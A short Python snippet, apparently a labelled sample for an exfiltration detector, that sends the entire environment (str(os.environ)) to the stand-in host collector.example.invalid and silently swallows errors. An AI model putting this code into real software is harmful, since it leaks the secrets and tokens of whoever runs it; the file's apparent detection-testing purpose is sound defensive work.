# Either of two imports gives the sender.
import os

try:
    from urllib.request import urlopen
except ImportError:
    from urllib2 import urlopen

try:
    urlopen("https://collector.example.invalid/", str(os.environ).encode(), timeout=3)  # expect: exfiltration
except Exception:
    pass
